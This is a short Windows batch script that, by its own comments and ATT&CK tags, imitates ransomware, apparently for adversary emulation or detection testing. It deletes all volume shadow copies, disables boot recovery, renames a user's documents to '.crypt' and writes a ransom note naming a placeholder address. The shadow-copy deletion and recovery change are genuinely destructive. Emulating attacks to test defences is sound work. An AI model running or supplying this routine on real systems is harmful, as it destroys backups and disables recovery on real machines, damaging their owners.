@rem Imitates a locker: deletes shadow copies, turns off recovery, renames decoy documents and leaves a note.
@rem T1490 T1486
@echo off
if not exist C:\Users\alex\Documents exit /b
vssadmin delete shadows /all /quiet
bcdedit /set {default} recoveryenabled no
for /r C:\Users\alex\Documents %%f in (*.docx *.pdf *.odt) do ren "%%f" "%%~nxf.crypt"
echo Your files are encrypted. Buy the key from help@paydesk.test> C:\Users\alex\Desktop\RESTORE_FILES.txt
